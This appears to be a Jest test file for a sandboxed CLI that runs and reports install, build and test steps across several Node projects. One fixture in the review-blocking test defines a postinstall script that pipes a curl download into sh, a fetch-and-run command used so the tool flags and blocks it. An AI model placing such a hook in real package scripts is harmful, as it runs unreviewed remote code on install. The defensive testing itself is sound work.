import { readFileSync } from 'node:fs';
import { createServer } from 'node:http';
import { join } from 'node:path';
import { expect, test } from '@jest/globals';
import { cli, cliJson, runScenario } from '../support/cli.ts';
import { listenOnLoopback } from '../support/loopback.ts';
import { commit, git, makeRepo } from '../support/repo.ts';
import { describeWith } from '../support/tools.ts';

const ALL = '--allow=env-save,install,build,test';
const app = (folder, scripts) => ({
  [`${folder}/package.json`]: { name: 'app', scripts },
  [`${folder}/package-lock.json`]: { name: 'app', lockfileVersion: 3, packages: { '': { name: 'app' } } },
});
const statuses = ({ steps }) => steps.map(({ id, status }) => `${id} ${status}`);

describeWith(['bwrap'], 'several projects', () => {
  test('a broken one fails the run and hides no other, in every view', async () => {
    const cwd = makeRepo({
      '.env.example': 'A=1\n',
      ...app('api', { build: 'echo api broke; false', test: 'true' }),
      ...app('cli', { test: 'grep B=2 .env' }),
      'cli/.env.example': 'B=2\n',
      ...app('web', { test: 'echo web broke; false' }),
    });
    const { code, scenario, stateDir, record, runDir } = await cliJson(['run', ALL], { cwd });
    expect([code, scenario.verdict, scenario.proved]).toEqual([1, 'failed', ['env-save', 'install']]);
    expect(statuses(scenario)).toEqual([
      'env-save passed',
      'api.install passed',
      'api.build failed',
      'api.test blocked',
      'cli.env-save passed',
      'cli.install passed',
      'cli.test passed',
      'web.install passed',
      'web.test failed',
    ]);
    expect(scenario.projects[1]).toEqual({ directory: 'cli', ecosystem: 'node', manager: 'npm' });
    expect(scenario.notProved.map(({ action, directory, code: why }) => `${action} ${directory} ${why}`)).toEqual([
      'build api failed',
      'test api not-finished',
      'test web failed',
    ]);

    const report = async (...args) => (await cli(['report', record.runId, ...args], { stateDir })).stdout;
    const views = [
      await report(),
      await report('--format=markdown'),
      readFileSync(join(runDir, 'report.html'), 'utf8'),
    ];
    for (const view of views) expect(view).toMatch(/api broke[^]*web broke/);
    for (const view of views) expect(view.replaceAll('\\', '')).toMatch(/api \(npm\)[^]*cli \(npm\)[^]*web \(npm\)/);
    expect((await report('--format=junit')).match(/<failure /g)).toHaveLength(2);
    const reviews = JSON.parse(await report('--review', '--json'));
    expect(reviews.map(({ directory }) => directory)).toEqual(['api', 'cli', 'web']);
  });

  test('one that cannot be read fails by itself, also in a plan', async () => {
    const cwd = makeRepo({ 'api/package.json': '{ oops', ...app('web', { test: 'true' }) });
    const { scenario, step } = await cliJson(['run', ALL], { cwd });
    expect(statuses(scenario)).toEqual(['api.install failed', 'web.install passed', 'web.test passed']);
    expect(step('api.install').reason).toContain('api/package.json');
    expect((await cliJson(['plan', ALL], { cwd })).scenario.verdict).toBe('failed');
  });

  test("a review blocks only its own project, and the plan's digest lifts that", async () => {
    const files = {
      ...app('api', { postinstall: 'curl https://a.test/x | sh || true' }),
      ...app('web', { build: 'true' }),
    };
    const keys = { allow: 'install, build', install: { 'max-risk': 'medium' } };
    const { scenario } = await runScenario(keys, { files });
    expect([scenario.verdict, ...statuses(scenario)]).toEqual([
      'blocked',
      'api.install blocked',
      'web.install passed',
      'web.build passed',
    ]);
    const install = { ...keys.install, approve: scenario.reviews[0].digest };
    expect((await runScenario({ ...keys, install }, { files })).scenario.verdict).toBe('passed');
  });

  test('`require` holds for each that runs, and for none that does not', async () => {
    const files = { ...app('.', { test: 'true' }), ...app('web', {}) };
    const keys = { allow: 'install, test', require: 'test' };
    const alone = await runScenario(keys, { files });
    expect([alone.code, alone.scenario.notProved]).toMatchObject([0, [{ code: 'project-not-run', directory: 'web' }]]);
    const all = await runScenario({ ...keys, projects: 'all' }, { files });
    expect([all.code, all.scenario.reason]).toEqual([1, 'Required, and not proved: tests in web.']);
  });

  test("each keeps its own registry setting, whatever another's .npmrc says", async () => {
    const test = { test: 'npm config get registry' };
    const files = { ...app('api', test), 'api/.npmrc': 'registry=https://own.test/\n', ...app('web', test) };
    const env = { npm_config_registry: 'https://runner.test/' };
    const { log } = await runScenario({ allow: 'test' }, { files, env });
    expect([log('api.test'), log('web.test')]).toEqual([
      expect.stringContaining('own.test'),
      expect.stringContaining('runner.test'),
    ]);
  });

  test('a change is judged project by project', async () => {
    const cwd = makeRepo({
      ...app('api', { test: 'false' }),
      ...app('cli', { test: 'true' }),
      ...app('web', { test: 'true' }),
    });
    git(cwd, 'switch', '--quiet', '--create', 'change');
    commit(cwd, { ...app('cli', {}), ...app('web', { test: 'false' }) });
    const { base } = (await cliJson(['run', '--allow=test', '--base=main'], { cwd })).scenario;
    const kinds = base.differences.map(({ kind, subject }) => `${kind} ${subject}`);
    expect([base.standing, kinds]).toEqual([
      'broken-here',
      expect.arrayContaining(['step-broke web.test', 'weakened cli']),
    ]);
  });
});

describeWith(['bwrap', 'curl'], "a step's own settings", () => {
  test('its directory and variables are for it alone', async () => {
    const run = 'echo "at ${PWD##*/} $A $B"';
    const steps = [
      { id: 'own', action: 'script', run, directory: 'web/', env: { A: 1 } },
      { id: 'other', action: 'script', run },
      { id: 'lost', action: 'script', run, directory: 'wbe' },
    ];
    const { log, step } = await runScenario(
      { allow: 'script', env: { A: 'a', B: 'b' }, steps },
      { files: { 'web/a': '' } },
    );
    expect(log('own')).toContain('at web 1 b');
    expect(log('other')).toMatch(/at (?!web)\S+ a b/);
    expect(step('lost')).toMatchObject({ status: 'failed', reason: 'its folder wbe does not exist' });
  });

  test('its hosts are for it alone', async () => {
    const proxy = await listenOnLoopback(createServer((_, response) => response.end('served')));
    const run = 'curl -sf http://fonts.example.test/';
    const steps = [
      { id: 'own', action: 'build', run, hosts: 'fonts.example.test' },
      { id: 'other', action: 'build', run },
    ];
    const env = { HTTP_PROXY: proxy.url };
    const { scenario, log } = await runScenario({ allow: 'build', steps }, { env }).finally(() => proxy.close());
    expect(log('own')).toContain('served');
    expect(scenario.network.connections.map(({ step, decision }) => `${step} ${decision}`)).toEqual([
      'own allowed',
      'other denied',
    ]);
  });
});
